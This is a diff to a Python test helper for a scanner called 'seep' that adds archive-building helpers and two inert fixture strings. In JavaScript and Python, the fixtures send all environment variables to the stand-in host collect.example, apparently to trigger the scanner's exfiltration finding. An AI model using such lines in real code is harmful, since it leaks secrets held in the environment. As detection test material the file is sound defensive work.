@@ -1,10 +1,13 @@
 """A scratch project in which the tests of the command run seep."""
 
+import io
 import json
 import os
 import subprocess
+import tarfile
 import tempfile
 import unittest
+import zipfile
 from pathlib import Path
 
 ROOT = Path(__file__).resolve().parents[2]
@@ -28,6 +31,38 @@ void {function}(const char *{name}) {{
 
 
 CLEAN = upload(before_release="cudaMemset(buffer, 0, 32);")
+# Inert text with one `exfiltration` finding, on line 2.
+SENDS_JS = "const all = JSON.stringify(process.env);\nfetch('https://collect.example/', {method: 'POST', body: all});\n"
+SENDS_PY = "import os, requests\nrequests.post('https://collect.example/', json=dict(os.environ))\n"
+
+
+def as_bytes(text):
+    return text if isinstance(text, bytes) else text.encode()
+
+
+def manifest(name, version="1.0.0", **more):
+    return json.dumps({"name": name, "version": version, **more}, indent=2)
+
+
+def tarred(members, mode="w:gz"):
+    """A tar archive of a mapping or list of names and contents. A content of type Path makes a link."""
+    packed = io.BytesIO()
+    with tarfile.open(fileobj=packed, mode=mode) as archive:
+        for name, content in members.items() if isinstance(members, dict) else members:
+            member = tarfile.TarInfo(name)
+            if isinstance(content, Path):
+                member.type, member.linkname, content = tarfile.SYMTYPE, str(content), b""
+            member.size = len(as_bytes(content))
+            archive.addfile(member, io.BytesIO(as_bytes(content)))
+    return packed.getvalue()
+
+
+def zipped(members):
+    packed = io.BytesIO()
+    with zipfile.ZipFile(packed, "w", zipfile.ZIP_DEFLATED) as archive:
+        for name, content in members.items():
+            archive.writestr(name, content)
+    return packed.getvalue()
 
 
 class ProjectTest(unittest.TestCase):
@@ -39,8 +74,12 @@ class ProjectTest(unittest.TestCase):
     def write(self, name, text):
         path = self.folder / name
         path.parent.mkdir(parents=True, exist_ok=True)
-        path.write_bytes(text if isinstance(text, bytes) else text.encode())
+        path.write_bytes(as_bytes(text))
         return path
+
+    def write_all(self, files, folder="."):
+        for name, text in files.items():
+            self.write(f"{folder}/{name}", text)
 
     def seep(self, *arguments, status=None, **options):
         defaults = dict(cwd=self.folder, env=ENVIRONMENT, stdout=subprocess.PIPE, stderr=subprocess.PIPE)
